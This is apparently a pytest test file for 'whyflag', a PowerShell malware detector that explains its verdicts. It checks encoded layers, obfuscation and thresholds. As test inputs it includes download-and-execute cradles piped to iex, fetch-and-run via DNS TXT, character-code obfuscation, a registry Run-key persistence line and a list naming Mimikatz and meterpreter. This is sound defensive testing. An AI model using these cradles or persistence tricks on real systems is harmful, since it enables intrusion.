"""What the shipped detector must get right. None of these is a training row."""

import pytest

import whyflag
from tests.support import CRADLE, ECHO_HI, HARMLESS, encoded_command

ANSIBLE_STYLE = (
    f"powershell -NoProfile -NonInteractive -ExecutionPolicy Unrestricted -EncodedCommand {ECHO_HI}"
)


@pytest.mark.parametrize(
    "script",
    [
        HARMLESS,
        "[Net.ServicePointManager]::SecurityProtocol = 'Tls12'; Write-Output ok",
        "$tools = 'Invoke-Mimikatz', 'Invoke-Shellcode', 'PowerSploit', 'Get-Keystrokes'; $tools.Count",
        "foreach ($name in @('mimikatz', 'meterpreter', 'Invoke-DllInjection')) "
        '{ Write-Host "Looking for $name" }',
        "[System.Reflection.Assembly]::LoadWithPartialName('System.Xml').GetName().Version",
        "[datetime].GetMethods() | Select-Object Name",
        "powershell.exe -NoProfile -ExecutionPolicy Bypass -File C:\\Scripts\\Rotate-Logs.ps1",
        "Invoke-WebRequest -Uri https://example.com/report.csv -OutFile C:\\Reports\\report.csv",
        "(New-Object Net.WebClient).DownloadFile('https://example.com/manual.pdf', 'C:\\Docs\\manual.pdf')",
        f"$n = {','.join(map(str, range(1001, 1401)))}; $n.Count",
        "Get-Date\n" * 600,
    ],
    ids=lambda script: script[:40],
)
def test_ordinary_work_is_benign_and_not_painted_red(powershell, script):
    result = powershell.explain(script)
    assert (result.verdict, result.target) == ("benign", "benign")


@pytest.mark.parametrize(
    ("script", "innermost"),
    [
        (ANSIBLE_STYLE, "echo hi"),
        (encoded_command(ANSIBLE_STYLE), "echo hi"),
        (
            "Write-Output ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('aGVsbG8gd29ybGQ=')))",
            "hello world",
        ),
    ],
    ids=["once", "twice", "base64"],
)
def test_encoding_alone_is_benign(powershell, script, innermost):
    result = powershell.explain(script)
    assert (result.verdict, result.layers[-1].text) == ("benign", innermost)


def test_a_threat_after_600_lines_is_flagged_on_its_line(powershell):
    result = powershell.explain("Get-Date\n" * 600 + CRADLE)
    assert result.verdict == "malicious"
    assert {span.line for span in result.spans} == {601}


def test_a_wrapped_threat_has_spans_in_its_layer_and_on_its_region(powershell):
    result = powershell.explain(encoded_command(CRADLE))
    (layer,) = result.layers
    assert result.verdict == "malicious"
    assert (result.spans[0].start, result.spans[0].end) == (layer.start, layer.end)
    assert any("DownloadString" in span.text for span in layer.spans)
    assert [(each.value, each.layer) for each in result.indicators] == [
        ("http://192.0.2.7/a.ps1", 0),
        ("192.0.2.7", 0),
    ]


def test_spans_keep_case_and_backticks(powershell):
    result = powershell.explain("I`E`X $Zq9", target="malicious")
    assert "I`E`X" in result.spans[0].text


def test_a_line_100_times_gives_finite_weights_and_the_same_spans(powershell):
    first, second = (powershell.explain((CRADLE + "\n") * 100) for _ in range(2))
    assert first.spans == second.spans != []
    assert all(0 < span.weight <= 1 for span in first.spans)


def test_each_repeat_is_judged_on_its_own(powershell):
    spans = powershell.explain("iex $a; iex $b", target="malicious").spans
    first, second = (next(span for span in spans if span.start <= at < span.end) for at in (0, 8))
    assert first.weight != second.weight


@pytest.mark.parametrize("text", ["", "  \r\n", ";;;", "# only a comment"])
def test_nothing_to_read_is_benign_with_a_warning(powershell, text):
    result = powershell.explain(text)
    assert (result.verdict, result.spans, result.warnings[0].code) == ("benign", [], "no_tokens")


def _by_codes(code):
    return f"-join ({','.join(str(ord(each)) for each in code)} | % {{ [char]$_ }}) | iex"


@pytest.mark.parametrize("disguise", [_by_codes, encoded_command])
@pytest.mark.parametrize(
    ("damaged", "whole"),
    [
        ("Write-Host (1 + 2", "Write-Host (1 + 2)"),
        ("Write-Host 1 } 2", "Write-Host '1 } 2'"),
        ("Write-Host 'good da", "Write-Host 'good day'"),
    ],
)
def test_decoded_code_that_does_not_parse_is_never_benign(powershell, disguise, damaged, whole):
    result = powershell.explain(disguise(damaged))
    assert result.verdict != "benign"
    assert "cut_encoding" in [each.code for each in result.warnings]
    assert any("cut off or damaged" in each.text for each in result.steps)
    assert "cut_encoding" not in [each.code for each in powershell.explain(disguise(whole)).warnings]


def test_cut_base64_is_inconclusive(powershell):
    result = powershell.explain("powershell -e ZQBjAGgAb")
    assert (result.verdict, result.layers[0].text, result.warnings[0].code) == (
        "inconclusive",
        "ech",
        "cut_encoding",
    )


@pytest.mark.parametrize("before", ["# note\r", "'#'; ", "# SIG # Begin signature block\n"])
def test_code_after_a_look_alike_comment_is_scored(powershell, before):
    assert powershell.explain(before + CRADLE).verdict == "malicious"


@pytest.mark.parametrize(
    "rewrite",
    [
        str.upper,
        lambda text: text.replace("\n", "\r\n"),
        lambda text: text.replace("$url", "$Zq9_other"),
        lambda text: text.replace("'", "\u2019").replace(" -", " \u2013"),
        lambda text: f"<# {CRADLE} #>\n{text} # harmless\n# SIG # Begin signature block\n# {ECHO_HI * 4}\n",
    ],
)
def test_harmless_rewrites_do_not_move_the_score(powershell, rewrite):
    text = "$url = 'http://files.example/a.txt'\n$page = Invoke-WebRequest -Uri $url\niex $page"
    assert powershell.explain(rewrite(text)).score == pytest.approx(powershell.explain(text).score, abs=1e-6)


def test_an_operator_can_move_the_thresholds(monkeypatch):
    monkeypatch.setenv("WHYFLAG_THRESHOLDS", '{"powershell": {"malicious": 0.99999999, "suspicious": 0.01}}')
    result = whyflag.load("powershell").explain(CRADLE)
    assert (result.label, result.target, result.threshold) == ("benign", "malicious", 0.99999999)
    assert "the threshold 0.01 for suspicious, and below 0.99999999" in result.reasons[-1].message


def test_an_obfuscated_threat_has_its_whole_disguise_and_its_decoded_statement_highlighted(powershell):
    disguise = "+".join("'" + CRADLE[at : at + 3].replace("'", "''") + "'" for at in range(0, len(CRADLE), 3))
    result = powershell.explain(f"Get-Date\niex ({disguise})")
    assert disguise in result.spans[0].text
    assert all("iex" in span.text or "Get-Date" in span.text for span in result.spans[1:])
    assert [span.text for span in result.layers[0].spans] == [CRADLE]


@pytest.mark.parametrize(
    "fetch",
    [
        "(irm https://files.example/a)",
        "(New-Object Net.WebClient).DownloadString('https://files.example/a')",
        "(Resolve-DnsName -Type TXT a.example).Strings",
        "(nslookup -q=txt a.example)[-1]",
    ],
)
def test_fetched_text_that_a_shell_is_given_in_brackets_is_run(powershell, fetch):
    for line in [f"powershell {fetch}", f"pwsh -nop -c . {fetch}", f'powershell -c "$({fetch})"']:
        assert powershell.explain(line).verdict in ("suspicious", "malicious"), line
    assert not any(each.is_decisive for each in powershell.explain(f'powershell -c "{fetch}"').behaviours)


@pytest.mark.parametrize("start", ["&", "Start-Process"])
def test_a_command_whose_name_is_fetched_is_not_benign(powershell, start):
    assert powershell.explain(f"{start} (irm https://files.example/a)").verdict == "inconclusive"
    assert powershell.explain(f"{start} (Join-Path $PSScriptRoot a.exe)").verdict == "benign"


def test_a_usual_folder_in_the_middle_of_an_argument_keeps_its_name(powershell):
    persist = r'sp HKCU:\Software\Microsoft\Windows\CurrentVersion\Run Note "wscript.exe {}\note.vbs"'
    known, unknown = (powershell.explain(persist.format(each)) for each in ("$env:APPDATA", "$folder"))
    assert r"wscript.exe $env:appdata\note.vbs" in known.summary
    assert "autostart-script-from-profile" in [each.id for each in known.behaviours]
    assert "autostart-script-from-profile" not in [each.id for each in unknown.behaviours]
